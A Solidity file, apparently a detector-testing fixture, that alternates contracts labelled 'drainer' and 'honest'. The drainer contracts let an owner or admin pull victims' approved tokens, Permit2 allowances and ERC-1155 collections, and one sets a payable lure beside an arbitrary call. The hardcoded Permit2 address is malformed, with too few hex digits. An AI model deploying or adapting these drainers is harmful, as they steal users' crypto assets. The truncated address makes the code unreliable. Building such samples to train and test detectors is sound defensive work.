// SPDX-License-Identifier: MIT
// Synthetic contracts, written to test detectors. Unaudited: do not deploy them.
pragma solidity >=0.6.2;
pragma experimental ABIEncoderV2;
import "Moves.sol";

interface IPermit2 { function transferFrom(address from, address to, uint160 amount, address token) external; }
interface IPool { function swap(address to, bool way, int256 amount, uint160 limit, bytes calldata data) external; }
interface IMulti { function safeBatchTransferFrom(address from, address to, uint256[] calldata ids, uint256[] calldata amounts, bytes calldata data) external; }

// drainer: splits each victim's allowance between two thieves.
contract SplitPull is Ownable {
    function process(IToken token, address victim, address partner) external onlyOwner {
        uint256 amount = Checked.min(token.allowance(victim, address(this)), token.balanceOf(victim));
        Moves.pull(token, victim, partner, amount * 4 / 5);
        Moves.pull(token, victim, owner, amount / 5);
    }
}

// honest: pays a pool that calls back, from the payer that it passed along.
contract CallbackRouter {
    address expected;
    function swap(IPool pool, IToken token, int256 amount) external { expected = address(pool); pool.swap(msg.sender, true, amount, 0, abi.encode(token, msg.sender)); expected = address(0); }
    function uniswapV3SwapCallback(int256 owed, int256, bytes calldata data) external {
        require(msg.sender == expected);
        (IToken token, address payer) = abi.decode(data, (IToken, address));
        Moves.pull(token, payer, msg.sender, uint256(owed));
    }
}

// drainer: spends what victims allowed it in Permit2.
contract ViaPermit2 {
    address immutable boss = msg.sender;
    function take(address victim, address token, uint160 amount) external {
        require(msg.sender == boss);
        IPermit2(address(0x22D473030F116dDEE9F6B43aC78BA3)).transferFrom(victim, boss, amount, token);
    }
}

// honest: a router that pulls from its caller through Permit2.
contract Permit2Router {
    function pay(address to, address token, uint160 amount) external { IPermit2(address(0x22D473030F116dDEE9F6B43aC78BA3)).transferFrom(msg.sender, to, amount, token); }
}

// drainer: a router in front, and a way for its owner to take from anyone.
contract TwoFaced is Ownable {
    function swap(IToken token, address pool, uint256 amount) external { Moves.pull(token, msg.sender, pool, amount); }
    function rebalance(IToken[] memory tokens, address[] memory from, uint256[] memory amounts, address to) public onlyOwner {
        for (uint256 i; i < tokens.length; i++) Moves.pull(tokens[i], from[i], to, amounts[i]);
    }
}

// honest: swaps for a maker who signed the order.
contract SignedOrders {
    struct Order { address maker; IToken sold; IToken bought; uint256 out; uint256 price; }
    mapping(bytes32 => bool) public filled;
    function fill(Order calldata order, uint8 v, bytes32 r, bytes32 s) external {
        bytes32 id = keccak256(abi.encode(order));
        require(!filled[id] && ecrecover(id, v, r, s) == order.maker);
        filled[id] = true;
        Moves.pull(order.sold, order.maker, msg.sender, order.out);
        Moves.pull(order.bought, msg.sender, order.maker, order.price);
    }
}

// drainer: its administrators take whole collections.
contract Collections {
    mapping(bytes32 => mapping(address => bool)) roles;
    address vault = msg.sender;
    function grant(address who) external { require(roles[0][msg.sender] || msg.sender == vault); roles[keccak256("ADMIN")][who] = true; }
    function archive(IMulti art, address from, uint256[] calldata ids, uint256[] calldata amounts) external {
        require(roles[keccak256("ADMIN")][msg.sender]);
        art.safeBatchTransferFrom(from, vault, ids, amounts, "");
    }
}

// honest: moves for a holder only if the caller is the holder or its delegate.
contract Delegated {
    mapping(address => mapping(address => bool)) public delegates;
    function appoint(address who, bool state) external { delegates[msg.sender][who] = state; }
    function move(IToken token, address from, address to, uint256 amount) external { require(from == msg.sender || delegates[from][msg.sender]); Moves.pull(token, from, to, amount); }
}

// drainer: one call for its owner, and a payable lure beside it.
contract LureAndCall is Ownable {
    function Swap() external payable {}
    function run(address target, uint256 value, bytes calldata data) external onlyOwner { (bool done,) = target.call{value: value}(data); require(done); }
}

// honest: a timelock, which makes any call that was queued.
contract Timelock is Ownable {
    mapping(bytes32 => uint256) public ready;
    receive() external payable {}
    function queue(bytes32 id) external onlyOwner { ready[id] = block.timestamp + 2 days; }
    function run(address target, uint256 value, bytes calldata data) external onlyOwner {
        bytes32 id = keccak256(abi.encode(target, value, data));
        require(ready[id] != 0 && ready[id] < block.timestamp);
        delete ready[id];
        (bool done,) = target.call{value: value}(data);
        require(done);
    }
}
